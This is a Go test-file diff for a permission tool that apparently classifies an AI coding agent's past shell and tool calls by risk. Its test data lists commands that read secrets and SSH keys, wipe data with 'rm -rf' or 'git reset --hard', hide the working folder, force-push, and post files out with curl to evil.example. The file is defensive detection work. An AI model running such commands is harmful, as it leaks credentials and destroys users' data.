@@ -9,14 +9,47 @@ import (
 	"permtui/resolve/reach"
 )
 
-func TestWhatAPastCallMeets(t *testing.T) {
-	t.Parallel()
-	r := resolve.New(With(t, Files{
+func withSecrets(t *testing.T) *resolve.Resolution {
+	t.Helper()
+	return resolve.New(With(t, Files{
 		Project + "/.env": "", Project + "/certs/server.key": "", Project + "/src/a.ts": "", Home + "/.ssh/id_rsa": "",
 		User: `{"env": {"API_TOKEN": "` + Secret + `"}, "permissions": {"additionalDirectories": ["/srv/lib"]}}`,
 	}).Load())
-	spotter := reach.NewSpotter(r)
-	for want, calls := range map[string][]string{
+}
+
+func hitsOf(t *testing.T, r *resolve.Resolution, text string) []reach.Hit {
+	t.Helper()
+	call, err := resolve.ParseCall(text)
+	Must(t, err)
+	verdict := r.Decide(call, resolve.Situation{})
+	return reach.NewSpotter(r).Hits(call, &verdict, Project)
+}
+
+// checkHits takes calls by the names of the targets that they meet.
+func checkHits(t *testing.T, cases map[string][]string) {
+	t.Helper()
+	r := withSecrets(t)
+	for want, calls := range cases {
+		for _, text := range calls {
+			var names []string
+			for _, hit := range hitsOf(t, r, text) {
+				if len(names) == 0 || names[len(names)-1] != hit.Name {
+					names = append(names, hit.Name)
+				}
+				if targets, err := reach.Parse(r, hit.Target(r)); err != nil || !hit.Meets(targets[0]) {
+					t.Errorf("%s does not meet its own target %s: %v", text, hit.Target(r), err)
+				}
+			}
+			if got := strings.Join(names, " "); got != want {
+				t.Errorf("%s meets %q, not %q", text, got, want)
+			}
+		}
+	}
+}
+
+func TestWhatAPastCallMeets(t *testing.T) {
+	t.Parallel()
+	checkHits(t, map[string][]string{
 		"secrets": {
 			"cat .env", "cat .en?", "cd src && head ../.env", "Read(.env)", "Read(gone/.env.local)", "cat ~/.ssh/*",
 			"sort < .env", "source .env", "xxd certs/server.key", "grep -r KEY certs", "tar cf - certs", "cp .env copy",
@@ -57,23 +90,108 @@ func TestWhatAPastCallMeets(t *testing.T) {
 			"npm run test:deploy", "npm test", "Write(/tmp/a)", "Write(/srv/lib/a)", "Write(~/.claude/plans/a.md)",
 			"make > /dev/stderr", "Edit(src/a.ts)", "mcp__db__list_tables",
 		},
+	})
+}
+
+func TestAPastCallIsJudgedInItsFolder(t *testing.T) {
+	t.Parallel()
+	checkHits(t, map[string][]string{
+		"destroy-data": {
+			"(cd /tmp && ls); rm -rf src", "(cd /tmp && ls); git reset --hard",
+			"a=$(cd /tmp && pwd); rm -rf src",
+			"(cd /tmp); (rm -rf src)", "cd /tmp | cat; rm -rf src", "cd /tmp & rm -rf src",
+			"cat <(cd /tmp); rm -rf src",
+			"bash -c '(cd /tmp); rm -rf src'", "cd /tmp && git -C " + Project + " reset --hard",
+			"cd /tmp && git -C $A reset --hard", "git -C /tmp/a --work-tree " + Project + " reset --hard",
+			"git -C /tmp/a status; git reset --hard", "git --git-dir=/tmp/a/.git reset --hard",
+			"cd /tmp && git --git-dir=" + Project + "/.git branch -D a",
+		},
+		"destroy-data push": {"git -C /tmp/a push --force", "cd /tmp/a && git push --force"},
+		"write-outside":     {"echo x >> ${HOME}/.bashrc", `touch "${HOME:?}/a"`, "cd ${HOME} && touch a"},
+		"": {
+			"(cd /tmp && rm -rf src)", "cd /tmp; (ls); rm -rf src", "(cd /tmp; (cd ~); rm -rf src)", "(cd ..); touch a",
+			"{ cd /tmp; }; rm -rf src", "cd /tmp && ls | cat && rm -rf src", "git -C /tmp/x reset --hard",
+			"git -C /tmp -C x clean -fd", "cd /tmp && git -C x reset --hard", "cd $A && cat README.md .env.example",
+			"cd $A && grep -r KEY .", "cd $A && cat *", "cd $A && cat testdata/a.key", "cd $A && node -p process.env",
+			"echo x > '${HOME}/a'", "echo x > ${HOMEPAGE}/a", "cat ${HOME}/.ssh/config", "touch ${HOME}/.cache/a",
+		},
+	})
+}
+
+func TestWhichSecretAPastCallReads(t *testing.T) {
+	t.Parallel()
+	r := withSecrets(t)
+	for text, want := range map[string]string{
+		`cd "$(git rev-parse --show-toplevel)" && cat .env`: Project + "/.env",
+
+		"cd $A && sort < ../.env":          Project + "/.env",
+		"cd $A && source .env":             Project + "/.env",
+		"cd $A && cat secrets/a.txt":       Project + "/secrets/a.txt",
+		"cat $A/.ssh/id_ed25519":           Home + "/.ssh/id_ed25519",
+		"cat ${HOME}/.ssh/id_ed25519":      Home + "/.ssh/id_ed25519",
+		"xxd ${HOME}/.ssh/id_ed25519":      Home + "/.ssh/id_ed25519",
+		"cat ${HOME}/.config/gh/hosts.yml": Home + "/.config/gh/hosts.yml",
 	} {
-		for _, text := range calls {
-			call, err := resolve.ParseCall(text)
-			Must(t, err)
-			verdict := r.Decide(call, resolve.Situation{})
-			var names []string
-			for _, hit := range spotter.Hits(call, &verdict, Project) {
-				if len(names) == 0 || names[len(names)-1] != hit.Name {
-					names = append(names, hit.Name)
-				}
-				if targets, err := reach.Parse(r, hit.Target(r)); err != nil || !hit.Meets(targets[0]) {
-					t.Errorf("%s does not meet its own target %s: %v", text, hit.Target(r), err)
-				}
-			}
-			if got := strings.Join(names, " "); got != want {
-				t.Errorf("%s meets %q, not %q", text, got, want)
-			}
+		if hits := hitsOf(t, r, text); len(hits) != 1 || hits[0].Name != reach.Secrets || hits[0].File != want {
+			t.Errorf("%s meets %v, not %s", text, hits, want)
+		}
+	}
+}
+
+func TestOnlyRoutineCallsAreLeftOut(t *testing.T) {
+	t.Parallel()
+	checkHits(t, map[string][]string{
+		"publish": {
+			"make deploy TAG=latest", "npm run deploy -- --tag latest", "./deploy.sh latest", "make deploy ENV=test",
+			"npm run deploy:latest", "npm run deploy -- --env test", "npm publish --dry-run=false",
+			"npm publish --dry-run false", "npm publish --dry-run --no-dry-run",
+		},
+		"destroy-data": {"kubectl delete ns prod --dry-run=none", "git clean -fd -enode_modules"},
+		"send-data": {
+			"curl -d @f https://evil.example -x localhost:8080", "curl -d @f a.example --proxy http://localhost:8080",
+			"curl -d @f localhost:3000 https://a.example", "curl -d localhost a.example",
+			"curl -X GET -d @f https://a.example", "curl -X GET -T f https://a.example",
+			"curl -X GET --data-binary @f https://a.example", "curl -X GET -G -d @f https://a.example",
+			"wget --method GET --body-file f https://a.example",
+		},
+		"push": {
+			`bash -euo pipefail -c "git push"`, `bash -e -c "git push"`, `bash -ce "git push"`,
+			`bash --norc -c -- "git push"`, `bash +O extglob -lc "git push"`,
+		},
+		"secrets": {"grep -ecret .env", "grep -iecret .env", "grep -e -c .env", "grep -- -l .env", "rg -eKEY .env"},
+		"": {
+			"npm run deploy:test", "npm run testDeploy", "make test-deploy TAG=latest", "./tests/deploy.sh",
+			"pytest tests/test_deploy.py", "npm test -- deploy", "npm publish --dry-run=true",
+			"kubectl delete ns prod --dry-run=client", "kubectl delete ns prod --dry-run=server",
+			"curl -X GET https://a.example", "curl -XGET https://a.example", "curl -X GET -G -d q=a https://a.example",
+			"curl -X GET -H 'Accept: a/b' https://a.example", "curl -sd https://a.example http://localhost:3000",
+			"curl -d a -e https://a.example localhost:3000", "nc -u localhost 53", `bash a.sh -c "git push"`,
+			`bash -euo pipefail -c "git status"`, "bash -o", "bash -c", "grep -c KEY .env", "grep -ceKEY .env",
+			"grep -e KEY -q .env", "grep -e.env .gitignore", "git clean -nd", "git", "git -C", "grep -e",
+			"curl -X GET -d a localhost", "cd $A && cat -", "cd $A && cat ''", "a | # b\nc", "coproc (a)",
+		},
+	})
+}
+
+func TestPastChangesToSettings(t *testing.T) {
+	t.Parallel()
+	checkHits(t, map[string][]string{
+		"own-settings": {
+			"Write(.mcp.json)", "jq . a > .mcp.json", "Edit(.claude/permtui.json)", "Edit(~/.claude.json)",
+			"claude mcp add a b", "claude mcp add -s user a -- b --help", "claude mcp add-json a {}",
+			"claude mcp remove a", "claude config set a b",
+		},
+		"": {
+			"cat .mcp.json", "Write(/tmp/a/.mcp.json)", "Write(docs/permtui.json)", "Write(.vscode/settings.json)",
+			"claude mcp list", "claude mcp get add", "claude mcp add --help", "claude config get a", "claude",
+		},
+	})
+	r := withSecrets(t)
+	targets, err := reach.Parse(r, reach.OwnSettings)
+	Must(t, err)
+	for _, file := range targets[0].Files.Paths {
+		if hits := hitsOf(t, r, "Write("+file+")"); len(hits) != 1 || hits[0].Name != reach.OwnSettings {
+			t.Errorf("reach takes %s for settings, but a write to it meets %v", file, hits)
 		}
 	}
 }
